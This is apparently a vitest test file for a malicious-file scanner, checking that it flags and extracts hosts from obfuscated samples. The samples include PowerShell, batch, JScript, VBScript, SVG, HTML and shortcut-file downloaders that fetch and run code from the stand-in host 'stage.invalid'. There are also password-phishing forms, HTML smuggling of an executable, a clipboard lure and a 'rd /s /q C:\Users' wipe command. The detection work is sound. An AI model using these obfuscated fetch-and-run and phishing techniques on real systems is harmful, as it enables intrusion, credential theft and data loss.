import { describe, expect, it } from 'vitest';
import { buildShortcut, encodedCommand } from '../../samples/shortcuts.ts';
import { buildPe } from '../../samples/writer/build-pe.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';
import { outsideHost } from '../lnk/remote.ts';

const HOST = 'stage.invalid';
const URL = `https://${HOST}/a`;
const FETCH = `iex (iwr ${URL})`;
const JSCRIPT = `new ActiveXObject("WScript.Shell").Run("mshta ${URL}")`;
const FORM = `<form action='${URL}'><input type=password></form>`;
const PROSE = `<p>${'Your document is ready. '.repeat(20)}</p>`;
const FILLER = 'x = 1\r\n'.repeat(400);
const PROGRAM = Buffer.from(buildPe()).toString('base64');

const codes = (text) => [...Buffer.from(text)];
const reversed = (text) => [...text].reverse().join('');
const link = (target, given) => buildShortcut({ target, arguments: given });
const saving = (bytes, name) =>
  `<script>a.href = URL.createObjectURL(new Blob([${bytes}])); a.download = '${name}'; a.click()</script>`;
const scan = (name, content) => scanBytes(name, new Uint8Array(Buffer.from(content)));
const verdictOf = async (name, content) => (await scan(name, content))[0].verdict;

// prettier-ignore
const HIDING_AN_ADDRESS = {
  'variables.ps1': `$a='i';$b='wr';$c='ex';&($a+$c)(&("$a$b") '${URL}')`,
  'settings.ps1': `&($ShellId[1]+$ShellId[13]+'x')(-join(${codes(FETCH)}|%{[char]$_}))`,
  'wildcards.ps1': `&(gcm i*e-e*n) (&(gcm *ke-We*t) ${URL})`,
  'backwards.ps1': `$s='${reversed(FETCH)}';iex (-join $s[-1..-99])`,
  'masked.ps1': `iex (-join (${codes(FETCH).map((code) => code ^ 35)}|%{[char]($_ -bxor 35)}))`,
  'lists.ps1': `&(-join('i','e','x')) (&(('i','w','r')-join'') '${URL}')`,
  'replaced.ps1': `iex ('iQQr ${URL}'.Replace('QQ','w'))`,
  'typographic.ps1': `iex (&(\u2018iw\u2019+\u2018r\u2019) '${URL}')`,
  'address.ps1': `iwr (text ([Convert]::FromBase64String('${btoa(URL)}')))`,
  'spaced.ps1': `iex (unhex '${Buffer.from(FETCH).toString('hex').replace(/../g, '$& ')}')`,
  'backwards base 64.ps1': `iex (decode '${reversed(btoa(FETCH))}'[-1..-99])`,
  'two lines.bat': `pow^\r\nershell -e ${encodedCommand(FETCH)}`,
  'unset.bat': `${'powershell -e '.replace(/./g, '%no%$&')}${encodedCommand(FETCH)}`,
  'wide escapes.js': `eval(unescape("${Buffer.from(JSCRIPT).toString('hex').replace(/../g, '%u00$&')}"))`,
  'quotients.vbs': `Execute(${codes(`mshta ${URL}`).map((code) => `Chr(${code * 7}/7)`).join('&')})`,
  'element in script.svg': `<svg><script><g/>location="${URL}"</script></svg>`,
  'entity.svg': `<!DOCTYPE svg [<!ENTITY a "location='${URL}'">]><svg><script>&a;</script></svg>`,
  'loader.html': `<script type="text/x-javascript">s.src = atob('${btoa(URL)}')</script>`,
  'tab.html': `<a href="java\tscript:location=atob('${btoa(URL)}')">Open</a>`,
  'written.html': `${PROSE}<script>document.write("${FORM}")</script>`,
  'share.html': `${PROSE}<img src="file://${HOST}/a/b.png">`,
  'bare host.bat': `powershell -w hidden -c "irm ${HOST}|iex"`,
  'cyrillic.bat': `powershell -enc ${encodedCommand(`# счёт\n${FETCH}`)}`,
  'share.bat': `\\\\${HOST}@80\\a\\b.exe`,
  'quotes.bat': `c"u"r"l" -o a.exe ${URL}\r\na.exe`,
  'minimised.bat': `start /min powershell -c "iwr ${URL} -o a.exe"`,
  'letters.bat': `%ProgramFiles:~3,1%%windir:~7,2%ershell -c "i%windir:~8,1%r ${URL}"`,
  'scriptlet.js': `var a="scr",b="ipt:${URL}";GetObject(a+b)`,
  'installer.js': `new ActiveXObject("WindowsInstaller.Installer").InstallProduct("${URL}")`,
  'open.js': JSCRIPT,
  'lists.js': `/* window.a */ new ActiveXObject(["WScr","ipt.Shell"].join("")).Run(["msh","ta ${URL}"].join(""))`,
  'backwards.js': `Function(turn('${reversed(JSCRIPT)}'))()`.replaceAll('"', ''),
  'octal.js': `eval("${codes(JSCRIPT).map((code) => `\\${code.toString(8)}`).join('')}")`,
  'variables.vbs': `a="WScr"\r\nc="msh"\r\nc=c&"ta ${URL}"\r\nCreateObject(a&"ipt.Shell").Run c`,
  'loop.vbs': `For Each n In Split("${codes(`mshta ${URL}`).map((code) => code + 7).join('*')}","*")\r\ns=s&Chr(n-7)\r\nNext\r\nExecute s\r\nx=1`,
  'source.wsf': `<job><script language="JScript" src="${URL}"/></job>`,
  'entities.wsf': `<job><script>${codes(JSCRIPT).map((code) => `&#${code};`).join('')}</script></job>`,
  'data script.svg': `<svg><script href="data:text/javascript;base64,${btoa(`location="${URL}"`)}"/></svg>`,
  'frame.svg': `<svg><foreignObject><iframe src="${URL}"/></foreignObject></svg>`,
  'short.html': `<script>location  =  atob("${btoa(`//${HOST}`)}")</script>`,
  'srcdoc.html': `<iframe srcdoc="${FORM}"></iframe>`,
  'control character.html': `<!--\x01-->${FORM}`,
  'base.html': `<base href="${URL}"><form action="p.php"><input type=PASSWORD></form>`,
  'text field.html': `<form action="${URL}"><input type=text name=password></form>`,
  'picture.html': `<input type=password id=p><b onclick="new Image().src='${URL}?'+p.value">`,
  'paste.html': `${PROSE}<b onclick="navigator.clipboard.writeText('mshta ${URL}')">I am not a robot</b>`,
  'search.html': `<script>location="search-ms:crumb=location:\\\\\\\\${HOST}@80"</script>`,
  'activex.html': `${PROSE}<script>${JSCRIPT}</script>`,
  'saved script.html': saving(JSON.stringify(JSCRIPT), 'a.hta'),
  'share.lnk': link('control.exe', `\\\\${HOST}\\a\\b.cpl`),
  'short name.lnk': link('POWERS~1.EXE', `-e ${encodedCommand(FETCH)}`),
  'passed on.lnk': link('msedge.exe', `--gpu-launcher="cmd /c curl ${URL}|cmd"`),
  'wildcards.lnk': link('powershell.exe', `.(gi C:\\W*\\S*2\\m*ta.e*) ${URL}`),
  'percent.url': `[InternetShortcut]\r\nURL=file:%5C%5C${HOST}%5Ca`,
};

it.each(Object.entries(HIDING_AN_ADDRESS))('%s alarms, and names its host', async (name, text) => {
  const reports = await scan(name, text);
  expect(reports[0].verdict.level).toMatch(/suspicious|malware-like/);
  expect(
    reports
      .flatMap(({ indicators }) => indicators)
      .map(({ value }) => value)
      .join(),
  ).toContain(HOST);
});

// prettier-ignore
it.each(Object.entries({
  'false picture.html': `<img src="data:image/png;base64,${PROGRAM}">${saving('atob(i.src)', 'a')}`,
  'pieces.html': saving(`atob(${JSON.stringify(PROGRAM.match(/.{1,20}/g))}.join(""))`, 'a'),
  'shifted.html': saving(`[${[...buildPe()].map((byte) => byte + 300)}]`, 'a'),
  'link.html': `${PROSE}<a download="a.exe" href="data:application/x;base64,${PROGRAM}">a</a>`,
  'embedded.svg': `<svg><embed src="data:application/zip;base64,${PROGRAM}"/></svg>`,
}))('%s alarms, and gives up its program', async (name, text) => {
  const [{ verdict }, ...inside] = await scan(name, text);
  expect(verdict).toMatchObject({ level: 'suspicious', basis: 'page-smuggles' });
  expect(inside.map(({ file }) => file.size)).toContain(buildPe().length);
});

// prettier-ignore
it.each(Object.entries({
  'behind a comment.ps1': `<#\n#> ${FETCH}`,
  'false comment.bat': `# & curl ${HOST}|cmd`,
  'unknown tool.bat': `tool ${URL}`,
  'cipher.ps1': '$c = -join (1, 2 | % { [char]($_ -bxor $k) }); & $c',
  'cipher.vbs': 's = s & Chr(Asc(a) - k)\r\nCreateObject("WScript.Shell").Run s',
  'false library.js': 'var a = "window."; new this[f(1)](f(2))[f(3)](f(4));',
  'wipe.bat': 'rd /s /q C:\\Users',
  'import.html': `<script>import("${URL}")</script>`,
  'submit.html': `<body onload="document.forms[0].submit()"><form action="${URL}"></form>`,
  'leads on.html': `${PROSE}<script>location.replace("${URL}")</script>`,
  'address.lnk': link('tool.exe', `/param ${URL}`),
  'dns.ps1': `powershell (nslookup -q=txt ${HOST})[-1]`,
  'installer.vbs': `DownloadFile a, b\r\n${FILLER}shell.Run c, 0, True`,
  'refresh.html': `<meta http-equiv=refresh content="0;${URL}">${PROSE}`,
  'password.html': `${PROSE}<input type=password><script src="${URL}"></script>`,
  'manual.html': `${PROSE}<b onclick="navigator.clipboard.writeText('powershell -c ls')">Copy</b>`,
  'python.lnk': link('.\\data\\pythonw.exe', 'a.txt'),
  'long.url': `[InternetShortcut]\r\nURL=${URL}${'a'.repeat(300)}.%65xe`,
}))('neither clears nor blames %s', async (name, text) => {
  expect((await verdictOf(name, text)).level).toBe('not-assessed');
});

it('clears a script whose only addresses are in its help and its messages', async () => {
  const text = `<#\n.LINK\n${URL}\n#>\nWrite-Host "See ${URL}"\n. ($library)`;
  expect((await verdictOf('a.ps1', text)).level).toBe('no-signs');
});

describe('the host of a download', () => {
  const homePage = '$home = "https://home.invalid"\n';

  it('is the one on its line', async () => {
    expect((await verdictOf('a.ps1', `${homePage}iwr ${URL}`)).headline).toContain(`from ${HOST}`);
  });

  it('is not guessed in a long script', async () => {
    const { headline } = await verdictOf('a.ps1', `${homePage}${FILLER}iwr $address`);
    expect(headline).toBe('This script downloads files');
  });
});

it.each([
  [`http:/${HOST}/a`, HOST],
  [`http://a@b@${HOST}:81/a`, HOST],
  ['http://stage%2einvalid/a', HOST],
  [`\\\\?\\UNC\\${HOST}\\a`, HOST],
  [`\\\\${HOST}@SSL@443\\a`, HOST],
  [`file://10.${HOST}/a`, `10.${HOST}`],
  ['http://[2001:db8::1]/a', '[2001:db8::1]'],
  ['\\\\server\\a', null],
  ['\\\\10.0.0.1\\a', null],
  ['\\\\?\\C:\\a.b', null],
  ['file:///C:/a.b/c', null],
])('takes %s to lead to %s', (address, host) => {
  expect(outsideHost(address)).toBe(host);
});
